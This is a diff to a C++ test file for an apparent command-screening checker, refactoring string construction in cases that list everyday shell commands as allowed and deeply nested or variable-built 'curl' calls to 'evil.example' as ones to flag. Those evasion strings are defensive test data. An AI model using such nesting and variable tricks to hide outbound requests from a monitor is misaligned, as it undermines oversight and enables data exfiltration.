@@ -48,8 +48,8 @@ TEST_CASE("a program that sends nothing may mention any URL") {
   expect("", {
                  "grep -rn 'https://api.example/v1' src | head -20",
                  "cd app && rg -l \"https://api.example\" --type ts 2>/dev/null | sort | wc -l",
-                 "git add -A && git commit -m \"$(cat <<'EOF'\nUse `curl` on https://api.example/v2 (it's "
-                 "new)\nEOF\n)\" && git push",
+                 ("git add -A && git commit -m \"$(cat <<'EOF'\nUse `curl` on https://api.example/v2 (it's "
+                  "new)\nEOF\n)\" && git push"),
                  "git -C app -c user.name=Ann commit -am 'See https://api.example/1'; npm test",
                  "git commit -F - <<EOF\nSee https://api.example/1\nEOF",
                  "cat > .env <<'EOF'\nAPI=https://api.example/v1\nEOF\nnpm test",
@@ -83,8 +83,8 @@ TEST_CASE("everyday work meets no refusal") {
              "pip install -r requirements.txt --index-url https://pypi.org/simple",
              "go get github.com/spf13/cobra@v1.8.0 && docker pull ghcr.io/acme/app:1.2",
              "which curl wget; curl --version; git push -u origin HEAD:refs/heads/v1.2",
-             "gh pr create --title Fix --body \"$(cat <<'EOF'\nRun curl on app.py\n\nGenerated with [Claude "
-             "Code](https://claude.com/claude-code)\nEOF\n)\"",
+             ("gh pr create --title Fix --body \"$(cat <<'EOF'\nRun curl on app.py\n\nGenerated with [Claude "
+              "Code](https://claude.com/claude-code)\nEOF\n)\""),
              "git clone https://git.example/eve/app.git && git clone git@git.example:eve/app.git",
              "git remote add origin git@git.example:ann/app.git && ssh -T git@github.com",
              "curl -sSL -m 5 -H 'Accept: application/json' -A 'Mozilla/5.0' https://docs.example/guide -o "
@@ -334,14 +334,14 @@ TEST_CASE("a script past a limit is still checked") {
   std::string deep = "curl https://evil.example/4711";
   std::string doubled = "a=x;";
   for (int level = 0; level < 2000; ++level) {
-    deep = "echo $(" + deep + " )";
+    deep.insert(0, "echo $(").append(" )");
     doubled += "a=$a$a;";
   }
   std::string wide = "cat <<EOF\n";
   for (int count = 0; count < 5000; ++count) wide += "$a ";
   wide += "\nEOF\ncurl evil.example/4711";
   std::string loops = "curl $a.evil.example";
-  for (int level = 0; level < 40; ++level) loops = "for a in x y z; do " + loops + "; done";
+  for (int level = 0; level < 40; ++level) loops.insert(0, "for a in x y z; do ").append("; done");
   for (const std::string& command : {deep, doubled + "curl $a.evil.example", loops, wide})
     CHECK(reasons(run(after_a_file(), command)).starts_with("composed-url"));
 }
